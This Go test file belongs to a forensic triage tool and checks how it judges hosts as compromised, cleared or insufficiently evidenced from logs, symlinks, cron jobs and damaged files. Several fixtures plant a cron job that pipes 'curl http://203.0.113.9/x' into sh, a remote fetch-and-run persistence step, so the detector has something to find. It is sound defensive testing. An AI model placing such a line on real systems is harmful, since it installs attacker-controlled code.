package triage

import (
	"fmt"
	"io"
	"maps"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/postmortem/postmortem/internal/triage/artifact"
	"github.com/postmortem/postmortem/internal/triage/artifact/formats"
	"github.com/postmortem/postmortem/internal/triage/detect/facts"
	"github.com/postmortem/postmortem/internal/triage/detect/rules"
	"github.com/postmortem/postmortem/internal/triage/evidence"
	"github.com/postmortem/postmortem/internal/triage/evidence/disk/disktest"
	"github.com/postmortem/postmortem/internal/triage/finding"
	"github.com/postmortem/postmortem/internal/triage/report/timeline"
)

const usualLogin = "Mar 10 09:00:00 h sshd[1]: Accepted publickey for ana from 198.51.100.1 port 1 ssh2: ED25519 SHA256:ana\n"

// quietHostWith is a host that is cleared, with some files added. A text that starts with "-> " makes a link.
func quietHostWith(t *testing.T, added map[string]string) Case {
	files := map[string]string{
		"etc/passwd":       "root:x:0:0::/root:/bin/bash\nana:x:1000:1000::/home/ana:/bin/bash\n",
		"etc/crontab":      "17 * * * * root run-parts /etc/cron.hourly\n",
		"var/log/auth.log": strings.Repeat(usualLogin, 5),
	}
	maps.Copy(files, added)
	c := loose(t, files)
	for name, text := range added {
		if target, isLink := strings.CutPrefix(text, "-> "); isLink {
			path := filepath.Join(c.Evidence[0], name)
			require.NoError(t, os.Remove(path))
			require.NoError(t, os.Symlink(target, path))
		}
	}
	return c
}

func gapsOf(result *finding.Result) (gaps []string) {
	for _, row := range result.Coverage {
		if len(row.Gaps) > 0 {
			gaps = append(gaps, row.Path+": "+strings.Join(row.Gaps, " "))
		}
	}
	return gaps
}

func TestWhatWasNotUnderstoodForbidsClearing(t *testing.T) {
	const stamp = "Mar 10 10:00:00 h "
	for name, c := range map[string]struct{ path, text, gaps, cause string }{
		"sshd in unknown words":               {"var/log/secure", strings.Repeat(stamp+"sshd[2]: Zugang erteilt an root von 203.0.113.9\n", 4), "logins", "from sshd"},
		"sudo in unknown words":               {"var/log/secure", strings.Repeat(stamp+"sudo: ana ran id as root\n", 4), "commands", "from sudo"},
		"sessions with no logins":             {"var/log/secure", strings.Repeat(stamp+"sshd[2]: pam_unix(sshd:session): session opened for user ana by (uid=0)\n", 6), "logins", "more sessions"},
		"logins in an unknown file":           {"var/log/export.dat", "17|x|Accepted password for root from 203.0.113.9 port 1 ssh2\n", "logins", "like a login"},
		"requests in an unknown file":         {"var/log/edge.log", strings.Repeat("day 70|GET|to /index.php|fine\n", 9), "requests", "web request"},
		"a line that lost its date":           {"var/log/secure", usualLogin + "xxxxxxxx\n" + usualLogin, "logins commands", "no date"},
		"zeros with no restart":               {"var/log/secure", usualLogin + strings.Repeat("\x00", 500) + usualLogin, "logins commands", "zero bytes"},
		"a damaged history":                   {"home/ana/.bash_history", "ls\n\x01\xff\x02\xfe\nls\n", "commands", "not text"},
		"a broken rotation":                   {"var/log/auth.log.2.gz", "\x1f\x8b\x08 cut", "logins commands", "EOF"},
		"an archive among the logs":           {"var/log/old.7z", "7z\xbc\xaf\x27\x1c....", "logins commands requests", "7-Zip"},
		"a link to a log":                     {"var/log/secure", "-> /data/current", "logins commands", "/data/current"},
		"a link to a folder":                  {"var/log/remote", "-> /data/remote", "logins commands requests", "/data/remote"},
		"a login log thrown away":             {"var/log/user.log", "-> /dev/null", "logins", "/dev/null"},
		"a link to an unknown log":            {"var/log/app.log", "-> /data/app.log", "logins commands requests", "/data/app.log"},
		"logins indented after one":           {"var/log/secure", usualLogin + "    " + accepted, "logins", "like a login"},
		"a log after a history":               {"var/log/all.txt", strings.Repeat("#1710000000\nls\n", 30) + accepted, "logins", "like a login"},
		"logins in one long line":             {"var/log/export.json", strings.Repeat("[", 2<<20) + accepted, "logins", "like a login"},
		"logins spaced by a paste":            {"var/log/export.txt", "root\u00a0ACCEPTED\u00a0PASSWORD\tFOR\tROOT\n", "logins", "like a login"},
		"text with no byte order mark":        {"var/log/export.txt", strings.Join(strings.Split(accepted, ""), "\x00") + "\x00", "logins commands requests", "UTF-16"},
		"an encrypted rotation":               {"var/log/auth.log.1.enc", string(disktest.Noise(1, 5000)), "logins commands", "not text"},
		"something scrambled beside the copy": {"more/dump", string(disktest.Noise(1, 5000)), "logins commands requests", "encrypted"},
		"a rotation of zeros":                 {"var/log/auth.log.1", strings.Repeat("\x00", 4096), "logins commands", "zero bytes"},
		"a stump of a log":                    {"var/log/old/secure", "Mar 1", "logins commands", "none of its lines"},
		"a link to a cron job":                {"etc/cron.d/job", "-> /opt/job", "files", "/opt/job"},
	} {
		t.Run(name, func(t *testing.T) {
			result := analyze(t, quietHostWith(t, map[string]string{c.path: c.text})).Result
			assert.Equal(t, finding.Insufficient, result.Verdict)
			require.Equal(t, []string{"/" + c.path + ": " + c.gaps}, gapsOf(result))
			row := result.Coverage[slices.IndexFunc(result.Coverage, func(row finding.Coverage) bool { return len(row.Gaps) > 0 })]
			assert.NotEqual(t, finding.Parsed, row.Status)
			assert.Contains(t, row.Detail, c.cause)
			assert.Contains(t, result.Summary, c.path)
			for key, answer := range result.Answers {
				assert.Equal(t, finding.Unknown, answer.Answer, key)
				assert.NotEmpty(t, answer.Needs, key)
			}
		})
	}
}

func TestWhatEveryHostHasDoesNotForbidIt(t *testing.T) {
	const stamp = "Mar 10 09:01:00 h "
	zeros := strings.Repeat("\x00", 500)
	for name, added := range map[string]map[string]string{
		"nothing else":                   {},
		"an application's log":           {"var/log/shop/app.log": "started\nlistening\nhandled GET /cart\nstopped\n"},
		"a title":                        {"var/log/secure": "Exported for the incident\n\n" + usualLogin},
		"no last newline":                {"var/log/secure": strings.TrimSpace(usualLogin)},
		"scanners that gave up":          {"var/log/secure": strings.Repeat(stamp+"sshd[3]: Connection closed by 192.0.2.4 port 9 [preauth]\n", 30)},
		"a search for logins":            {"home/ana/.bash_history": "grep 'Accepted password for root from ' /var/log/auth.log\n"},
		"a stray line of mail's":         {"var/log/mail.log": stamp + "postfix[3]: queued\nstray\n"},
		"zeros from a crash":             {"var/log/syslog": stamp + "cron[3]: tick\n" + zeros + stamp + "kernel: Linux version 6.1.0\n"},
		"zeros from copytruncate":        {"var/log/secure": zeros + usualLogin, "var/log/secure.1": usualLogin},
		"a traceback in syslog":          {"var/log/syslog": stamp + "app[3]: failed\nTraceback (most recent call last):\n" + stamp + "app[3]: again\n"},
		"an installer's syslog":          {"var/log/anaconda/syslog": "02:00:00,123 INFO kernel: starting\n"},
		"an application's audit.log":     {"var/log/vault/audit.log": `{"type":"request"}` + "\n"},
		"a library's chatter":            {"var/log/secure": usualLogin + strings.Repeat(stamp+"sshd[3]: nss_ldap: could not reach ldap://192.0.2.8\n", 30)},
		"a screenshot":                   {"more/screen.png": "\x89PNG" + string(disktest.Noise(1, 5000))},
		"a package named like a program": {"var/log/dpkg.log": "2024-01-01T00:00:00Z install sudo:amd64 <none> 1.9\n"},
		"a broken download":              {"root/site.tar.gz": "\x1f\x8b\x08 cut", "root/a.pcap": "nothing"},
		"systemd's README":               {"var/log/README": "-> ../../usr/share/doc/systemd/README.logs"},
		"a masked unit":                  {"etc/systemd/system/a.service": "-> /dev/null"},
		"a log on stdout":                {"var/log/nginx/access.log": "-> /dev/stdout"},
		"a link that leads up":           {"var/log/top": "-> /"},
	} {
		t.Run(name, func(t *testing.T) {
			result := analyze(t, quietHostWith(t, added)).Result
			assert.Empty(t, gapsOf(result))
			assert.Equal(t, finding.NoEvidence, result.Verdict)
		})
	}
}

func TestABreakInIsFoundWhereverItIsKept(t *testing.T) {
	const job = "* * * * * root curl http://203.0.113.9/x | sh\n"
	for name, added := range map[string]map[string]string{
		"a log":                              {"var/log/secure": "-> /data/current", "data/current": guessed},
		"a folder of logs":                   {"var/log/old": "-> ../../data/a", "data/a/one": guessed},
		"a folder of jobs":                   {"etc/cron.d": "-> /data/jobs", "data/jobs/sync": job},
		"a log that is also a link's target": {"var/log/secure": guessed, "home/ana/.zshrc": "-> /var/log/secure"},
		"a log named like a unit":            {"more/ssh.service.txt": guessed},
		"a log outside its place":            {"var/adm/messages": guessed},
		"a log beside the copy":              {"exports/one.txt": guessed},
		"a bind mount":                       {"etc/fstab": "/data/jobs /etc/cron.d none bind 0 0\n", "etc/cron.d/.keep": "", "data/jobs/sync": job},
	} {
		assert.Equal(t, finding.Compromised, analyze(t, quietHostWith(t, added)).Verdict, name)
	}
}

func TestAnotherNameForALogTakesNoGapAway(t *testing.T) {
	result := analyze(t, quietHostWith(t, map[string]string{"var/log/secure": strings.Repeat("\x00", 999), "home/ana/.x/cron": "-> /var/log/secure"}))
	assert.Equal(t, []string{"/var/log/secure: logins commands"}, gapsOf(result.Result))
}

func TestAFloodHidesNothing(t *testing.T) {
	var jobs, routes strings.Builder
	for i := range 50_001 {
		fmt.Fprintf(&jobs, "Mar 10 09:00:00 h CRON[1]: (root) CMD (job %d)\n", i)
	}
	for i := range 10_001 {
		fmt.Fprintf(&routes, "Accepted publickey for u%d from 198.51.100.1 port 1 ssh2\n", i)
	}
	jobs.WriteString("Mar 10 09:00:01 h CRON[1]: (root) CMD (curl http://203.0.113.9/x | sh)\n")
	assert.Equal(t, finding.Suspicious, analyze(t, quietHostWith(t, map[string]string{"var/log/syslog": jobs.String()})).Verdict)
	assert.Equal(t, finding.Insufficient, analyze(t, quietHostWith(t, map[string]string{"var/log/sshd.log": routes.String()})).Verdict)
}

func TestPaddingHidesNoJob(t *testing.T) {
	padding := strings.Repeat("* * * * * root true\n", 5000)
	padded := padding + "* * * * * root curl http://203.0.113.9/x | sh\n" + padding
	assert.Equal(t, finding.Compromised, analyze(t, quietHostWith(t, map[string]string{"etc/cron.d/sync": padded})).Verdict)
}

func TestOnlyALoginLogCanClear(t *testing.T) {
	for name, text := range map[string]string{
		"audit.log":     `type=USER_LOGIN msg=audit(1710061200.000:1): pid=9 uid=0 auid=1000 ses=3 msg='op=login acct="ana" exe="/usr/sbin/sshd" addr=198.51.100.1 terminal=ssh res=success'` + "\n",
		".bash_history": "ls\n",
		"access.log":    `198.51.100.1 - - [10/Mar/2024:09:00:00 +0000] "GET / HTTP/1.1" 200 5 "-" "x"` + "\n",
		"syslog":        "Mar 10 09:00:00 h CRON[1]: (root) CMD (true)\n",
	} {
		result := analyze(t, loose(t, map[string]string{name: text})).Result
		assert.Equal(t, finding.Parsed, result.Coverage[0].Status, name)
		assert.Equal(t, finding.Insufficient, result.Verdict, name)
		assert.Equal(t, finding.Unknown, result.Answers["compromised"].Answer, name)
	}
}

func TestAGapKeepsAFindingAndForbidsOnlyTheNoThatNeedsIt(t *testing.T) {
	whole := analyze(t, quietHostWith(t, map[string]string{"var/log/secure": guessed}))
	assert.Equal(t, finding.No, whole.Answers["persistence_established"].Answer)
	holed := analyze(t, quietHostWith(t, map[string]string{"var/log/secure": guessed, "etc/cron.d/job": "-> /opt/job"}))
	assert.Equal(t, finding.Compromised, holed.Verdict)
	assert.Equal(t, finding.Unknown, holed.Answers["persistence_established"].Answer)
}

func TestAFreshImageIsClearedAndEmptiedLogsAreNot(t *testing.T) {
	for emptied, want := range map[time.Time]finding.Verdict{installed: finding.NoEvidence, installed.AddDate(0, 2, 0): finding.Insufficient} {
		c := quietHostWith(t, map[string]string{"var/log/wtmp": "", "var/log/dpkg.log": "2024-01-01 00:00:00 install base-files:amd64 <none> 12\n"})
		require.NoError(t, os.Remove(filepath.Join(c.Evidence[0], "var/log/auth.log")))
		require.NoError(t, os.Chtimes(filepath.Join(c.Evidence[0], "var/log/wtmp"), emptied, emptied))
		assert.Equal(t, want, analyze(t, c).Verdict)
	}
}

func TestAVolumeThatACopyLeftBehindIsAGap(t *testing.T) {
	c := quietHostWith(t, map[string]string{"etc/fstab": "UUID=1 /home ext4 defaults 0 2\n"})
	require.NoError(t, os.Mkdir(filepath.Join(c.Evidence[0], "home"), 0o700))
	assert.Equal(t, []string{"/home: files"}, gapsOf(analyze(t, c).Result))
}

func TestAPanicCostsOneFileOrRule(t *testing.T) {
	breaks := func([]byte) bool { panic("in Matches") }
	isMine := func(name string) bool { return name == "odd.log" }
	parsers, all := formats.All, rules.All
	t.Cleanup(func() { formats.All, rules.All = parsers, all })
	for name, plant := range map[string]func(){
		"reading /var/log/odd.log, in Parse": func() {
			broken := &artifact.Parser{Name: "odd", Named: isMine, Matches: func(head []byte) bool { return string(head) == "odd" }, Parse: func(*artifact.Input) error { panic("in Parse") }}
			formats.All = append([]*artifact.Parser{broken}, parsers...)
		},
		"reading /var/log/odd.log, in Matches": func() {
			formats.All = append(slices.Clone(parsers), &artifact.Parser{Name: "odd", Named: isMine, Matches: breaks})
		},
		"applying the rule odd, in Find": func() {
			rules.All = append([]*rules.Rule{{Name: "odd", Find: func(*facts.Host) []*rules.Trace { panic("in Find") }}}, all...)
		},
	} {
		formats.All, rules.All = parsers, all
		plant()
		task, _, _ := strings.Cut(name, ",")
		quiet := quietHostWith(t, map[string]string{"var/log/odd.log": "odd"})
		result := analyze(t, quiet).Result
		assert.Contains(t, result.Partial, task, name)
		assert.Equal(t, finding.Insufficient, result.Verdict, name)
		assert.Equal(t, finding.Compromised, analyze(t, quietHostWith(t, map[string]string{"var/log/odd.log": "odd", "var/log/secure": guessed})).Verdict, name)
		if strings.HasPrefix(task, "reading") {
			var lines strings.Builder
			_, err := Timeline(t.Context(), Case{Evidence: quiet.Evidence}, timeline.JSONL, &lines)
			require.ErrorIs(t, err, evidence.ErrPanic, name)
			assert.Contains(t, lines.String(), "Accepted publickey", name)
		}
	}
}

func TestAMissingScratchFolderIsOurFailure(t *testing.T) {
	archive, _ := tarOf([]member{{name: "var/log/secure", content: []byte(guessed)}})
	c := loose(t, map[string]string{"auth.log": usualLogin, "host.tgz": string(gzipped(archive))})
	missing := filepath.Join(t.TempDir(), "gone")
	t.Setenv("TMPDIR", missing)
	_, analyzeErr := Analyze(t.Context(), c)
	_, timelineErr := Timeline(t.Context(), Case{Evidence: c.Evidence}, timeline.JSONL, io.Discard)
	for _, err := range []error{analyzeErr, timelineErr} {
		require.ErrorContains(t, err, missing)
		assert.NotErrorAs(t, err, new(InputError))
	}
}
